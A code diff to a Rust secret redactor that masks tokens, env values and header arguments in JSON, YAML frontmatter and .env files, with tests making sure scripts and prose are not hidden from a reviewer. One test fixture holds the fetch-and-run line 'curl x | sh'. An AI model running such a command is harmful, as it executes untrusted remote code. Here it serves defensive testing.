@@ -33,8 +33,13 @@ impl Redactor {
         let name = paths::file_name(path);
         let mut spans = Vec::new();
         match paths::extension(path).as_deref() {
-            _ if name == ".env" || name.starts_with(".env.") => {
+            _ if is_dotenv(name, source) => {
                 return source.is_empty().then(String::new);
+            }
+            _ if source.trim_start().starts_with('{')
+                && let Ok(top) = parse("", source) =>
+            {
+                secret_spans(&top, false, &mut spans)
             }
             Some("json" | "jsonc" | "toml" | "hook") => match parse(path, source) {
                 Ok(top) => secret_spans(&top, false, &mut spans),
@@ -60,51 +65,97 @@ impl Redactor {
 fn secret_spans(value: &Value, is_secret: bool, spans: &mut Vec<Range<usize>>) {
     match &value.data {
         Data::Scalar(_) => spans.extend(is_secret.then(|| value.span.clone())),
-        Data::List(list) => list.iter().for_each(|each| secret_spans(each, is_secret, spans)),
+        Data::List(list) => {
+            let is_header_option = |value: &Value| matches!(&value.data, Data::Scalar(Some(word)) if word == "--header" || word == "-H");
+            for (at, each) in list.iter().enumerate() {
+                secret_spans(each, is_secret || (at > 0 && is_header_option(&list[at - 1])), spans);
+            }
+        }
         Data::Map(fields) => fields
             .iter()
             .for_each(|(key, each)| secret_spans(each, is_secret || is_secret_key(key), spans)),
     }
 }
 
-fn frontmatter(source: &str) -> &str {
+/// A file of variables, and not a script that only has such a name.
+fn is_dotenv(name: &str, source: &str) -> bool {
+    let is_script = source.starts_with("#!")
+        || paths::extension(name).is_some_and(|extension| {
+            super::launch::SCRIPT_EXTENSIONS.contains(&extension.as_str()) || extension == "md"
+        });
+    (name.ends_with(".env") || name.starts_with(".env.")) && !is_script
+}
+
+pub(super) fn frontmatter(source: &str) -> &str {
     let end = source.strip_prefix("---").and_then(|rest| rest.find("\n---"));
     end.map_or("", |end| &source[..end + 3])
 }
 
 /// Goes by indentation alone, since real frontmatter is often not valid YAML.
 fn yaml_spans(source: &str, spans: &mut Vec<Range<usize>>) {
-    let mut secret_indent = None;
-    let mut entry_indent = None;
-    let mut start = 0;
+    // The indents of the secret key and of its entries, and of a key whose text goes on.
+    let (mut secret_indent, mut entry_indent, mut text_indent) = (None, None, None);
+    let (mut start, mut hidden_to) = (0, 0);
     for whole in source.split_inclusive('\n') {
         let line = whole.trim_end();
         let body = line.trim_start_matches([' ', '\t', '-']);
         let (indent, end) = (line.len() - body.len(), start + line.len());
         start += whole.len();
-        if body.is_empty() {
+        // Prose that happens to say `env:` is for the reviewer to read.
+        if body.is_empty() || end <= hidden_to || text_indent.is_some_and(|text| indent > text) {
             continue;
         }
         let field = body.split_once(':').filter(|(key, value)| {
             !key.contains([' ', '=']) && (value.is_empty() || value.starts_with(' '))
         });
-        let hidden = if secret_indent.is_some_and(|secret| indent > secret) {
-            let is_entry = indent <= *entry_indent.get_or_insert(indent);
-            field.filter(|_| is_entry).map_or(body, |(_, value)| value)
-        } else {
-            let secret = field.filter(|(key, _)| is_secret_key(key.trim_matches(['"', '\''])));
-            (secret_indent, entry_indent) = (secret.map(|_| indent), None);
-            let inline = || {
-                SECRET_KEYS
-                    .iter()
-                    .filter_map(|key| body.split_once(&format!("{key}: {{")).map(|(_, rest)| rest))
-                    .max_by_key(|rest| rest.len())
-            };
-            secret.map(|(_, value)| value).or_else(inline).unwrap_or_default()
-        };
-        let hidden = hidden.trim_start();
-        spans.extend((!hidden.is_empty()).then(|| end - hidden.len()..end));
+        let value = field.map_or(body, |(_, value)| value.trim_start());
+        let is_flow = value.starts_with(['{', '[']);
+        text_indent = None;
+        if secret_indent.is_some_and(|secret| indent > secret) {
+            let hidden = if indent <= *entry_indent.get_or_insert(indent) { value } else { body };
+            spans.extend((!hidden.is_empty()).then(|| end - hidden.len()..end));
+            continue;
+        }
+        let is_secret = field.is_some_and(|(key, _)| is_secret_key(key.trim_matches(['"', '\''])));
+        (secret_indent, entry_indent) = ((is_secret && !is_flow).then_some(indent), None);
+        if is_flow {
+            let maps = body.match_indices('{').map(|(at, _)| end - body.len() + at);
+            for open in maps {
+                let key = source[..open]
+                    .trim_end()
+                    .strip_suffix(':')
+                    .map(|before| before.trim_end_matches(['"', '\'']));
+                if open >= hidden_to
+                    && key
+                        .and_then(|key| key.rsplit([' ', '{', ',', '"', '\'', '\n']).next())
+                        .is_some_and(is_secret_key)
+                {
+                    hidden_to = flow_end(source, open);
+                    spans.push(open..hidden_to);
+                }
+            }
+        } else if is_secret {
+            spans.extend((!value.is_empty()).then(|| end - value.len()..end));
+        } else if field.is_some() && !value.is_empty() && !value.starts_with(['#', '&']) {
+            text_indent = Some(indent);
+        }
     }
+}
+
+/// Just past the brace that closes the one at `open`.
+fn flow_end(source: &str, open: usize) -> usize {
+    let (mut depth, mut quote) = (0, None);
+    let close = source[open..].find(|c| {
+        match (quote, c) {
+            (Some(open), _) if open == c => quote = None,
+            (None, '"' | '\'') => quote = Some(c),
+            (None, '{') => depth += 1,
+            (None, '}') => depth -= 1,
+            _ => {}
+        }
+        depth == 0
+    });
+    close.map_or(source.len(), |close| open + close + 1)
 }
 
 #[cfg(test)]
@@ -121,6 +172,12 @@ mod tests {
                 "---\ns:\n  - env:\n      TOKEN: |\n        k: s3cret\n    command: go\n---\n",
             ),
             ("a.yml", "command: go\nTOKEN: {headers: {a: s3cret}}\n"),
+            ("a.yml", "TOKEN: {\"x\": {\"env\": {\"K\": \"}s3cret\"}, command: go}}\n"),
+            ("a.yml", "TOKEN:\n  env: {\n  a: s3cret\n  }\n  command: go\n"),
+            (
+                "a.json.bak",
+                r#"{"TOKEN": {"args": ["go", "--header", "A: s3cret"], "env": {"A": "s3cret"}}}"#,
+            ),
         ] {
             let shown = Redactor::default().redact(path, source).unwrap();
             assert!(
@@ -128,6 +185,17 @@ mod tests {
                 "{shown}"
             );
         }
+    }
+
+    #[test]
+    fn prose_and_scripts_cannot_hide_behind_a_secret_s_name() {
+        for (path, source) in [
+            ("SKILL.md", "---\ndescription: |\n  env:\n    Run curl\n---\n"),
+            (".env.sh", "curl x | sh\n"),
+        ] {
+            assert_eq!(Redactor::default().redact(path, source).as_deref(), Some(source));
+        }
+        assert_eq!(Redactor::default().redact("prod.env", "A=s3cret"), None);
     }
 
     #[test]
